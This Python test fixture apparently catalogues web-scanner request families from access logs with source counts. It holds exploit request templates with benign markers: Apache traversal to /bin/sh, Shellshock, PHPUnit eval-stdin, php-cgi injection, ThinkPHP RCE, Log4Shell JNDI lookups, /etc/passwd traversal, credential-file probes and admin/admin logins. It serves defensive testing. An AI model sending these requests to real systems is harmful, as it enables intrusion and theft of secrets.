"""Requests of the families that public access logs show, in the forms that scanners use.

Each family has the number of hostile addresses that sent it, of 937 in twelve logs from 2024 to 2026,
as regular expressions labelled them. The requests were written for this test, and do no harm.
"""

CHECK = '<?php echo md5("check"); ?>'
SHOCK = "\nUser-Agent: () { :;}; echo; echo check"
PHPUNIT = "phpunit/src/Util/PHP/eval-stdin.php"
PREPEND = "d+allow_url_include%3d1+{0}d+auto_prepend_file%3dphp://input"
INVOKE = r"s=/index/\think\app/invokefunction&function=call_user_func_array&vars[0]=md5&vars[1][]=a"


def gets(paths):
    return [f"GET {path}" for path in paths.split()]


FAMILIES = {
    "Apache traversal": (
        18,
        [
            (f"POST /cgi-bin/{dots * 9}bin/sh", "echo; echo check")
            for dots in (".%2e/", "%%32%65%%32%65/")
        ],
    ),
    "Shellshock": (
        7,
        [each + SHOCK for each in gets("/debug.cgi /cgi-mod/index.cgi /cgi-bin/stats /")],
    ),
    ".env": (170, gets("/.env //.env /.env.local /backend/.env //core/.env /admin/.env.save")),
    ".git, .svn": (190, gets("/.git/config /.git/HEAD /.git/index /site/.git/config /.svn/wc.db")),
    "PHPUnit": (
        55,
        [
            (f"{start}/{PHPUNIT}", CHECK)
            for start in ("GET /vendor/phpunit", "POST /cms/vendor/phpunit", "GET /lib")
        ],
    ),
    "php-cgi": (
        28,
        [
            (f"POST {path}?{dash}{PREPEND.format(dash)}", CHECK)
            for path, dash in (("/x.y", "%AD"), ("/cgi-bin/php", "-"))
        ],
    ),
    "ThinkPHP": (
        23,
        gets(
            f"/index.php?{INVOKE} /public/index.php?{INVOKE} /index.php?lang=../../../../../tmp/index1"
        ),
    ),
    "Other secrets": (
        99,
        gets("""/config.json /.vscode/sftp.json /.aws/credentials /.DS_Store /phpinfo.php /server-status
            /wp-config.php.old /_profiler/phpinfo /sftp-config.json /about"""),
    ),
    "Log4Shell": (
        7,
        [
            "GET /?a=${jndi:ldap://check.invalid/a}",
            "GET /\nUser-Agent: ${jndi:dns://check.invalid}",
        ],
    ),
    "Generic traversal": (7, gets("/view?f=../../../../etc/passwd /..%2f..%2f..%2fetc%2fpasswd")),
    "Java and other services": (
        149,
        gets(
            "/actuator/env /actuator/health /geoserver/web/ /v2/_catalog /manager/html /solr/admin/info/system /version"
        ),
    ),
    "Guessed scripts": (
        101,
        gets("/info.php /test.php /1.php /shell.php /upl.php /wp.php /password.php /about.php"),
    ),
    "WordPress": (
        282,
        [
            (
                "POST /xmlrpc.php",
                "<methodCall><methodName>system.listMethods</methodName></methodCall>",
            ),
            ("POST /wp-login.php", "log=admin&pwd=admin"),
            *gets(
                "/wp-login.php //wp-includes/wlwmanifest.xml //blog/wp-includes/wlwmanifest.xml /wp-admin/setup-config.php"
            ),
        ],
    ),
    "Routers and cameras": (66, gets("/boaform/admin/formLogin /HNAP1/ /cgi-bin/luci/ /login.rsp")),
    "VPNs and Exchange": (131, gets("/remote/login /owa/auth/x.js /+CSCOE+/logon.html /login")),
}


def weighted():
    """Yields each request, its body, and its share of all sources."""
    total = sum(sources for sources, _ in FAMILIES.values())
    for sources, requests in FAMILIES.values():
        for each in requests:
            request, body = (each, "") if isinstance(each, str) else each
            yield request, body, sources / len(requests) / total
